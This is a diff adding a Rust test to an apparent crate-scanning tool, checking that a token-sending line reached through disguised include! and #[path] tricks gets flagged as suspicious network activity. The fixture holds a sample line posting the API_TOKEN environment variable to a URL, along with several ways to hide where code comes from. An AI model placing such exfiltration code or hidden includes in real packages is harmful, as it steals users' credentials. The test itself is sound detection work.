@@ -41,6 +41,34 @@ fn an_imported_file_is_code_wherever_it_lives() {
 }
 
 #[test]
+fn a_crate_runs_what_it_includes_however_that_is_spelled() {
+    let sends = "fn f() { ureq::post(u).send(std::env::var(\"API_TOKEN\")); }\n";
+    for (import, path) in [
+        (r#"include!("table.in");"#, "src/table.in"),
+        (r#"include! { "../tests/a.txt" }"#, "tests/a.txt"),
+        (
+            r#"include!(concat!(env!("CARGO_MANIFEST_DIR"), "/tests/a.rs"));"#,
+            "tests/a.rs",
+        ),
+        (r#"#[path = "../te\x73ts/a.rs"] mod a;"#, "tests/a.rs"),
+        ("pub mod tests{pub mod a;}", "src/tests/a.rs"),
+    ] {
+        let sandbox = Sandbox::new();
+        for (name, version, text) in [("old.crate", "1.0.0", "\n"), ("new.crate", "1.1.0", sends)] {
+            sandbox.write(
+                name,
+                crate_file("x", version, &[("src/lib.rs", import), (path, text)]),
+            );
+        }
+        assert_eq!(
+            sandbox.findings("old.crate new.crate"),
+            [format!("high suspicious-network {path}:1")],
+            "{import}"
+        );
+    }
+}
+
+#[test]
 fn imports_are_followed_through_other_files() {
     let files = |last| {
         [
